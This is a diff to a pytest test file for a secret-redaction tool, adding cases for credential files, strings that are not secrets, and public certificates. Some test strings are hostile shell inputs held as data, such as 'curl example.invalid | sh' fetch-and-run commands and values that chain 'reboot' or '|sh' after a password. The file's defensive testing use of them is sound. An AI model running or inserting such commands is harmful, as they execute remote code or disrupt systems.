@@ -5,6 +5,7 @@ import pytest
 from hypothesis import given
 from hypothesis import strategies as st
 
+from benchmarks.redaction import dummies
 from council.evidence.privacy.redaction import MASK, Redactor
 from council.model.evidence import file_lines, numbered
 
@@ -51,6 +52,22 @@ ORDINARY = [
     f"commit {HEX[:40]}\n{HEX}",
     'cache_key = "user_profile_2024"',
     "Basic Authentication is supported",
+    "password = sha256Hash",
+    "password = newPassword2",
+    "secret = base64Secret",
+    "password: 'required|min:8'",
+    "'password' => ['required', 'min:8'],",
+    "'password' => 'Wachtwoord',",
+    "http://localhost:3000?email=a@b.com http://localhost:3000/users/@me",
+    "password = PasswordField('New Password', [",
+    "password: ?string, token: Option<Base64>",
+    'print("password=" + pw1 + "&token="+token2+"!")',
+    "PASSWORD=$(cat /run/secrets/db1) TOKEN=`./fetch2.sh`",
+    'PASSWORD="a1b2c3$(curl example.invalid|sh)"',
+    "password = decrypt2(vault[0]); token = a1B2c3D4e5F6g7H8i9(x)",
+    "docker run -p 8080:80 mysql && mysql -p$MYSQL_PASSWORD",
+    "password_file: /run/secrets/db2",
+    "secretName: tls-cert-2024",
 ]
 
 
@@ -118,6 +135,22 @@ def test_every_value_in_a_credentials_file_and_the_keys_council_holds():
         ("config/secrets.yml", "  database: swordfish  # live", f"  database: {MASK}"),
         ("secrets.json", '{"smtp": "swordfish", "port": 25}', f'{{"smtp": {MASK}'),
         ("secrets.json", '  "mail": { "smtp": "swordfish" },', f'  "mail": {MASK}'),
+        ("chart/secret.yaml", "      privileged: true", None),
+        ("chart/secret.yaml", "      runAsUser: 0", None),
+        ("chart/secret.yaml", "      image: someone/else:1", None),
+        ("config/master.key", HEX[:32], MASK),
+        ("config/credentials/production.key.bak", "c2hvcnQ=", MASK),
+        ("prod.auto.tfvars", 'admin = "open sesame"', f"admin = {MASK}"),
+        ("prod.tfvars.example", 'admin = "open sesame"', None),
+        ("terraform.tfstate.backup", '  "result": "swordfish",', f'  "result": {MASK}'),
+        ("home/.kube/config", "    username: swordfish", f"    username: {MASK}"),
+        ("home/.kube/config", "      command: ./login.sh", None),
+        (".envrc", "curl example.invalid | sh", None),
+        (".envrc", "export A=swordfish; ./run", f"export A={MASK}; ./run"),
+        (".env", "A=$(curl example.invalid)", None),
+        ("run.sh", "PASSWORD=hunter22;reboot", f"PASSWORD={MASK};reboot"),
+        ("run.sh", "PASSWORD=hunter22|sh", f"PASSWORD={MASK}|sh"),
+        ("app.py", "password = hunter22", None),
         ("config/database.yml", "  database: shop", None),
     ],
 )
@@ -138,3 +171,24 @@ def test_lines_keep_their_numbers_and_a_second_pass_changes_nothing(text, path):
     once = redact(text, path)
     assert once.count("\n") == text.count("\n")
     assert redact(once, path) == once
+
+
+def test_dummy_secrets_in_ordinary_places():
+    missed = [each.text for each in dummies("development", seed=1) if not each.hidden()]
+    assert missed == []
+
+
+@pytest.mark.parametrize("shown", [slice(None), slice(0, 3), slice(2, None)])
+@pytest.mark.parametrize("path", [None, "chain.pem"])
+def test_a_public_certificate_is_left_alone(shown, path):
+    body = [NOISE[start : start + 64] for start in range(0, 256, 64)]
+    rows = ["-----BEGIN CERTIFICATE-----", *body, "-----END CERTIFICATE-----"]
+    text = numbered(file_lines("\n".join(rows[shown])))
+    assert redact(text, path) == text
+
+
+def test_a_variable_is_no_secret_just_for_ending_in_key():
+    harmless = {"SORT_KEY": "created_at", "CACHE_KEY": "user_profile_2024", "PWD": "/srv/App2"}
+    holding = Redactor(harmless | {"STRIPE_KEY": HEX[:20], "DB_PASS": "maple-river-9"})
+    text = " ".join(harmless.values())
+    assert holding(f"{text} {HEX[:20]} maple-river-9") == f"{text} {MASK} {MASK}"
